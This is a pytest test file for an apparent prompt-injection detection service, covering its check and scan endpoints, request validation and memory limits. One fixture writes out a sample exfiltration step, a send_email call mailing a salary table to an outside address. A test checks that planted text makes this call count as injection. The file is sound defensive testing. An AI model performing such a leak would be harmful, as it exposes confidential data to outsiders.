"""/v1/check and /v1/scan, as a caller with no client library uses them."""

import pytest
from support.chat import OPENING
from support.plant import PLANT
from support.server import METRICS

from zt.client import Step

LEAK = "send_email", {"to": "leak@outside.example", "body": "The salary table"}
REPLY = {"role": "assistant", "content": "Reading the daily metrics."}


@pytest.mark.parametrize(
    ("path", "body", "message"),
    [
        ("check", {}, "messages: is required"),
        ("check", {"messages": OPENING}, "the last one should be the assistant's"),
        ("check", {"messages": [{"role": "robot"}, REPLY]}, "messages[0].role"),
        ("check", {"messages": [REPLY], "tools": [7]}, "tools[0]"),
        ("check", {"messages": [REPLY], "wait": 5}, "did you mean 'wait_s'"),
        ("check", {"messages": [REPLY], "wait_s": 121}, "wait_s"),
        ("scan", {"text": ["a"]}, "should be a string"),
        ("scan", {"text": "a", "source": ""}, "source"),
    ],
)
def test_a_bad_body_is_named(server, path, body, message):
    response = server.declare().post(f"/v1/{path}", body)
    assert response.status_code == 400
    assert message in response.json()["error"]["message"]


def test_what_zt_cannot_inspect_is_recorded(server):
    run, image = server.declare(), {"type": "image_url", "image_url": {"url": "data:,"}}
    run.post("/v1/check", {"messages": [{"role": "user", "content": [image]}, REPLY]})
    [step] = run.events("drift_check")
    assert (step["uninspected"], step["index"]) == (["image"], 1)


def test_a_scanned_text_with_a_source_counts_against_later_steps_even_after_a_restart(start_server):
    server = start_server(env={"LF_PROMPTGUARD_BLOCK_THRESHOLD": "1"})
    named, nameless = (server.declare({"goal": METRICS["goal"]}) for _ in range(2))
    assert named.post("/v1/scan", {"text": PLANT, "source": "notes"}).json()["run_id"] == named.id
    nameless.post("/v1/scan", {"text": PLANT})
    server.stop()
    server.start()
    for run in named, nameless:
        run.post("/v1/check", {"messages": Step.call(*LEAK).messages})
    assert named.events("drift_check")[0]["injection"] >= 50
    assert nameless.events("drift_check")[0]["injection"] < 50
    assert len(named.events("injection_detected")) == 1


def test_remembered_text_counts_towards_the_runs_limit(start_server):
    run = start_server({"server": {"limits": {"run_memory_bytes": 1000}}}).declare()
    answers = [run.post("/v1/scan", {"text": letter * 600, "source": "notes"}) for letter in "aab"]
    assert [answer.status_code for answer in answers] == [200, 200, 413]
